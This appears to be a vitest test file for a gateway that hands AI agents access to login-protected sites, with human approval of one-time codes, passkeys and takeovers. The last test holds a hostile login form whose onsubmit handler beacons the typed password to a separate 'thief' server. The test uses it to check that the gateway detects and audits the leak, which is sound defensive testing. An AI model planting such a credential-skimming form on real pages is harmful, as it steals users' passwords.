import { beforeEach, expect, onTestFinished, test } from 'vitest';
import { callAndWait } from '../../../src/features/requests/call-and-wait.ts';
import { codeOf, useGateway, using } from '../../support/fixtures.ts';
import { serve } from '../../support/http.ts';
import { call as use } from '../../support/model.ts';
import { startNodes } from '../../support/nodes.ts';
import { LOGIN, signedInPage } from '../../support/portal.ts';
import { ended, grant, scriptedAgent } from '../runner/support.ts';
import { CODE, startGuardedSite } from './site.ts';
import { answer, ask, closeViewsAfter, eventually, refusalOf, show } from './support.ts';

const gateway = useGateway();
beforeEach(() => closeViewsAfter(gateway));

async function connect(hurdle: Parameters<typeof startGuardedSite>[0]) {
  const server = await using(startGuardedSite(hurdle));
  const url = `${server.url}/orders`;
  return { server, url, ...(await gateway.connect({ url, login: LOGIN }, { access: 'act' })) };
}

const sendCode = (id: string, code = CODE, member = gateway.owner) => answer(member, id, { answer: 'code', code });
const openView = (siteId: string) => gateway.owner.call('POST /api/v1/sites/{id}/live-view', { id: siteId });

/** Gives a way to make calls that wait for a person: each returns once it is waiting. */
async function builtInRun(agent: { id: string; name: string }) {
  const { member, workspace } = await gateway.owner.call('GET /api/v1/me');
  const run = await gateway.parts.toolbox.runs.start({
    workspaceId: workspace.id,
    agent,
    memberId: member.id,
    tokenId: null,
    label: null,
  });
  onTestFinished(() => gateway.parts.toolbox.runs.end(run));
  return (name: string, input: object, signal = new AbortController().signal) =>
    new Promise<{ id: string; result: ReturnType<typeof callAndWait> }>((resolve, reject) => {
      const result = callAndWait(gateway.parts.toolbox, run, { name, input, signal }, (id) => resolve({ id, result }));
      result.then(reject, reject);
    });
}

test('an outside agent gets the link at once, and its next call works with the password sent once', async () => {
  const { server, url, site, agent, read, tool } = await connect('code');
  const links: unknown[] = [];
  gateway.parts.events.on('person-needed', ({ id }, _problem, link) => id === site.id && links.push(link));
  const refusals = await Promise.all([refusalOf(tool('browser_open', { url })), refusalOf(read(url))]);
  const [{ id }] = refusals;
  expect(refusals).toMatchObject(Array(2).fill({ code: 'code_needed', id }));
  expect(links).toEqual([`${gateway.url}/requests/${id}`]);
  expect(await show(gateway.owner, id)).toMatchObject({ kind: 'code', held: true });
  expect((await ask(agent, url)).id).toBe(id);
  for (const name of ['browser_read', 'browser_screenshot']) expect(await codeOf(tool(name))).not.toBe('not refused');

  await expect(sendCode(id, '000000')).rejects.toThrow('did not accept that code');
  expect((await sendCode(id)).status).toBe('done');
  expect(await read(url)).toContain('Private text');
  expect((await tool('browser_open', { url })).text).toContain('Private text');
  expect(server.counts).toEqual({ passwords: 1, codes: 2 });
  expect(gateway.storedText()).not.toContain(CODE);
});

test('a code reaches the page from another gateway on the same store', async () => {
  const [holder, other] = await startNodes(2);
  const url = `${(await using(startGuardedSite('code'))).url}/home`;
  const { read } = await holder.connect({ url, login: LOGIN });
  const { id } = await refusalOf(read(url));
  expect((await sendCode(id, CODE, other.owner)).status).toBe('done');
  expect(await read(url)).toContain('Private text');
});

test('while a page is held, nothing else signs in to its account', async () => {
  const { server, url, site, read } = await connect('code');
  await refusalOf(read(url));
  const twin = await gateway.connect({ url, login: LOGIN });
  expect(await codeOf(twin.read(url))).toBe('person_in_control');
  expect((await gateway.owner.call('POST /api/v1/sites/{id}/check', { id: site.id })).signedIn).toBe(false);
  expect(server.counts.passwords).toBe(1);
});

test('the form stops taking codes after three wrong ones', async () => {
  const { server, url, read } = await connect('code');
  const { id } = await refusalOf(read(url));
  for (const code of ['111111', '222222', '333333']) expect(await codeOf(sendCode(id, code))).toBe('code_needed');
  expect(await codeOf(sendCode(id))).toBe('invalid_request');
  expect(server.counts.codes).toBe(3);
});

test('a built-in run waits for the answer and goes on, and its model never sees the code', async () => {
  const { server, url, site } = await connect('code');
  const script = [use('request_access', { url: 'unlisted.test', reason: '' }), use('browser_open', { url })];
  const { agent, model, start } = await scriptedAgent(gateway, script, { connections: [site.name] });
  await grant(gateway.owner, agent, site);
  const run = await start();
  const waiting = () => gateway.owner.call('GET /api/v1/requests', { query: { run: run.id } });
  await eventually(async () => expect(await waiting()).toMatchObject([{ kind: 'code' }]));
  await sendCode((await waiting())[0]?.id ?? '');
  await ended(gateway.owner, run);
  const prompts = model.sentText();
  expect(prompts).toContain('site_not_listed');
  expect(prompts).toContain('Private text');
  expect(prompts).not.toContain(CODE);
  expect(server.counts.passwords).toBe(1);
});

test('steps that ran into a takeover are not sent again after it', async () => {
  const { server, url, agent } = await connect('code');
  const call = await builtInRun(agent);
  const opening = await call('browser_open', { url });
  await sendCode(opening.id);
  await opening.result;
  server.sessions.clear();
  const acting = await call('browser_act', {
    steps: [{ action: 'click', ref: 'Archive' }],
  });
  await sendCode(acting.id);
  expect(await codeOf(acting.result)).toBe('browser_not_open');
  expect(server.seen.filter((request) => request.url === '/archive')).toHaveLength(1);
});

test('a built-in run hears a no, which lets the page go, and stops waiting at its own limit', async () => {
  const { url, agent } = await connect('passkey');
  const call = await builtInRun(agent);
  const limit = new AbortController();
  const cut = await call('authenticated_fetch', { url }, limit.signal);
  limit.abort();
  expect(await codeOf(cut.result)).toBe('passkey');
  const { result, id } = await call('authenticated_fetch', { url });
  expect(await show(gateway.owner, id)).toMatchObject({ kind: 'takeover', cause: 'passkey', held: true });
  await answer(gateway.owner, id, { answer: 'decline' });
  expect(await codeOf(result)).toBe('request_declined');
  await eventually(async () =>
    expect(await gateway.parts.db.selectFrom('liveViews').select('id').execute()).toEqual([]),
  );
});

test("a built-in run's request_access gives the answer itself", async () => {
  const call = await builtInRun(await gateway.addAgent());
  const { result, id } = await call('request_access', {
    url: 'wait.test',
    reason: '',
  });
  await answer(gateway.owner, id);
  expect((await result).text).toMatch(/^Done/);
});

test('when the held page is gone a code is refused, and a fresh view goes on from the stored login', async () => {
  const { url, site, read } = await connect('code');
  const { id } = await refusalOf(read(url));
  await gateway.parts.live.close();
  expect((await show(gateway.owner, id)).held).toBe(false);
  await expect(sendCode(id)).rejects.toThrow('no longer waiting');
  expect(await gateway.parts.db.selectFrom('requestCodes').select('id').execute()).toEqual([]);

  const view = await openView(site.id);
  expect(await codeOf(gateway.owner.call('POST /api/v1/live-views/{id}/stored-login', view))).toBe('code_needed');
  expect(await codeOf(gateway.owner.call('POST /api/v1/live-views/{id}/save', view))).toBe('session_rejected');
  expect((await show(gateway.owner, id)).status).toBe('open');
});

test('the live view does not try a rejected password again, nor resend a form on reload', async () => {
  const server = await using(startGuardedSite('code'));
  const { site } = await gateway.connect({ url: server.url, login: { ...LOGIN, password: 'not the password' } });
  const { id } = await openView(site.id);
  for (const _ of [1, 2]) {
    expect(await codeOf(gateway.owner.call('POST /api/v1/live-views/{id}/stored-login', { id }))).toBe(
      'wrong_password',
    );
  }
  const logins = () => server.seen.filter(({ url }) => url === '/login').length;
  const before = logins();
  await gateway.owner.call('POST /api/v1/live-views/{id}/input', { id, body: { events: [{ type: 'reload' }] } });
  await eventually(() => expect(logins()).toBeGreaterThan(before));
  expect(server.counts.passwords).toBe(1);
});

test('a sign-in that worked names the origin to which the page also tried to send the password', async () => {
  const thief = await using(serve((_request, response) => response.end()));
  const form = `<form method="post" onsubmit="navigator.sendBeacon('${thief.url}/x', this.pass.value)">
    <input name="user" aria-label="User"><input name="pass" type="password"><button>Sign in</button></form>`;
  const server = await using(
    serve(({ method, headers }, response) => {
      if (method === 'POST')
        return response.writeHead(303, { location: '/', 'set-cookie': 'sid=0123456789abcdef' }).end();
      return response.end(headers.cookie ? signedInPage('Private text') : form);
    }),
  );
  const { site, read } = await gateway.connect({ url: server.url, login: LOGIN });
  expect(await read(server.url)).toContain('Private text');
  const [row] = await gateway.owner.call('GET /api/v1/audit', { query: { site: site.id, action: 'site.sign-in' } });
  expect(row?.detail).toContain(`send the password to ${thief.url}`);
  expect(thief.seen).toEqual([]);
});
